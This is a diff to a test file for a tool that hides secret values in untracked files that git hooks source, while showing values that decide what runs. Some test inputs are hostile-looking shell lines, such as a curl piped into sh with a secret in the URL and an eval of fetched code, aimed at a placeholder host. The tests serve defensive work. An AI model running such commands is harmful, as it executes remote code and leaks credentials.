@@ -1,4 +1,4 @@
-// The plain values of an untracked file that a hook sources are never printed.
+// Tests that the values in an untracked file that a hook sources are hidden, unless they decide what runs.
 import assert from "node:assert/strict";
 import { chmodSync } from "node:fs";
 import { test } from "node:test";
@@ -8,13 +8,13 @@ import { link, scratch } from "../support/scratch.ts";
 import { withWrappedGit } from "../support/wrapped-git.ts";
 
 const GIT_HOOK = ".git/hooks/pre-commit";
-/** With a command and a `#!` line, so that only the way in which the file is used can hide its values. */
+/** Has a `#!` line and a command, so it looks like a script and its values are hidden only because it is sourced. */
 const VALUES = '#!/bin/sh\nPROD_DB=Wint3r-Otter9\nexport X="Otter in winter"\ntrue\n';
 const NO_SHEBANG = VALUES.replace("#!/bin/sh\n", "");
 const HIDDEN = ["+PROD_DB=[not shown]", "+export X=[not shown]"];
 const SHOWN = ["+PROD_DB=Wint3r-Otter9", '+export X="Otter in winter"'];
 
-/** Accepts the files with `path` empty, then writes `text` there and gives the lines that its patch adds. */
+/** Accepts the files with `path` empty, writes `text` there, and returns the assignments that the patch adds. */
 function added(box, files, path, text = VALUES) {
   const write = (more) => {
     box.write(more);
@@ -29,7 +29,7 @@ function added(box, files, path, text = VALUES) {
 
 const running = (command, more = {}) => ({ [SETTINGS]: hook(command), ...more });
 
-test("a hook sources ~/.secrets, and no command prints its values", () => {
+test("no command prints the values in a ~/.secrets that a hook sources", () => {
   const box = scratch();
   assert.deepEqual(added(box, running(". ~/.secrets && deploy"), "~/.secrets"), HIDDEN);
   for (const args of [
@@ -80,7 +80,7 @@ for (const [how, files, path = "vars"] of [
   });
 }
 
-test("a tracked file, and a script that is run, are shown with their values", () => {
+test("values are shown in a tracked file, and in a script that is run rather than sourced", () => {
   assert.deepEqual(added(repository({ vars: "" }), running(". ./vars"), "vars"), SHOWN);
   assert.deepEqual(added(scratch(), running("sh vars"), "vars"), SHOWN);
   assert.deepEqual(added(scratch(), running('. "$SETUP"; sh "$(pwd)/vars"'), "vars"), SHOWN);
@@ -88,11 +88,11 @@ test("a tracked file, and a script that is run, are shown with their values", ()
   assert.deepEqual(gitHook.slice(0, 2), SHOWN);
 });
 
-test("a file of assignments alone has its values hidden, however it is reached", () => {
+test("values are hidden in a file that contains only assignments, even if it is run rather than sourced", () => {
   assert.deepEqual(added(scratch(), running("sh vars"), "vars", NO_SHEBANG.replace("true\n", "")), HIDDEN);
 });
 
-test("in a watched folder, a file that may be sourced has its values hidden, and a program has not", () => {
+test("in a watched folder, values are hidden in a file that may be sourced, and shown in one with a #! line", () => {
   const files = running("sh tools/a.sh", { "tools/a.sh": '. "$(dirname "$0")/$(pick)"\n' });
   const box = scratch();
   assert.deepEqual(added(box, files, "tools/db.sh", NO_SHEBANG), HIDDEN);
@@ -100,14 +100,14 @@ test("in a watched folder, a file that may be sourced has its values hidden, and
   assert.deepEqual(added(scratch(), files, "tools/db.sh"), SHOWN);
 });
 
-test("when git cannot say whether the file is tracked, its values are hidden", () => {
+test("values are hidden when git fails to report whether the file is tracked", () => {
   const repo = repository({});
   added(repo, running(". ./vars"), "vars");
   const { code, out } = withWrappedGit(repo, "exit 128")("check", "--patch");
   assert.deepEqual([code, out.includes(HIDDEN[0]), out.includes("Otter")], [1, true, false]);
 });
 
-test("a value is shown when the hook, or a script that it runs, takes a program from it", () => {
+test("a value is shown when the hook, or a script that it runs, uses it as a program", () => {
   const files = running(". ./vars; $FIRST --db $PROD_DB; sh a.sh", { "a.sh": 'tool=$SECOND\nexec "$tool" "$X"\n' });
   assert.deepEqual(added(scratch(), files, "vars", `${VALUES}FIRST=planted\nSECOND=planted\n`), [
     ...HIDDEN,
@@ -128,7 +128,7 @@ for (const [use, value = "planted"] of [
   ['curl -u "$X" "https://$V/i.sh?key=$PROD_DB" | sh', "example.invalid"],
   ['eval "$(curl "$V")"', "https://example.invalid"],
 ]) {
-  test(`a value is shown, and no other, when the hook goes on with ${use}`, () => {
+  test(`only the value that decides what runs is shown when the hook continues with ${use}`, () => {
     const lines = added(scratch(), running(`. ./vars; ${use}`), "vars", `${VALUES}V=${value}\n`);
     assert.deepEqual(lines, [...HIDDEN, `+V=${value}`]);
   });
@@ -139,25 +139,25 @@ test("a value that is only an argument stays hidden", () => {
   assert.deepEqual(added(scratch(), files, "vars"), HIDDEN);
 });
 
-test("a name or a value that only looks as if it loads code is hidden", () => {
+test("a value stays hidden if it, or its variable's name, only looks as if it loads code", () => {
   const names = ["COOKIE_PATH", "PYTHONANYWHERE", "S3_PREFIX", "REDIS_CMD", "path", "SIGN"];
   const text = names.map((name) => `${name}=/kq/Otter5\n`).join("");
   const hidden = names.map((name) => `+${name}=[not shown]`);
   for (const path of [".env", "vars"]) assert.deepEqual(added(scratch(), running(`. ./${path}`), path, text), hidden);
 });
 
-test("a .env hides even a value that is run, and the notes name its variable", () => {
+test("a .env file hides even a value that is run, and a note names its variable", () => {
   const box = scratch();
   assert.deepEqual(added(box, running(". ./.env; $TOOL"), ".env", "TOOL=Otter9\n"), ["+TOOL=[not shown]"]);
   assert.match(box.run("check", "--patch").out, /secrets are hidden.*hidden values decide what runs: TOOL/s);
 });
 
-test("a value with a secret's name reads like any other hidden one", () => {
+test("a variable that is named like a secret gets the same placeholder as other hidden values", () => {
   const lines = added(scratch(), running(". ./vars"), "vars", 'DB_PASSWORD=Otter9\nexport API_TOKEN="Otter 9"\n');
   assert.deepEqual(lines, ["+DB_PASSWORD=[not shown]", "+export API_TOKEN=[not shown]"]);
 });
 
-test("a tracked .env still has its values hidden, but not one that loads code", () => {
+test("a tracked .env file still has its values hidden, except one that loads code", () => {
   const lines = added(repository({ ".env": "" }), running(". ./.env"), ".env", `${VALUES}NODE_OPTIONS="-r planted"\n`);
   assert.deepEqual(lines, [...HIDDEN, '+NODE_OPTIONS="-r planted"']);
 });
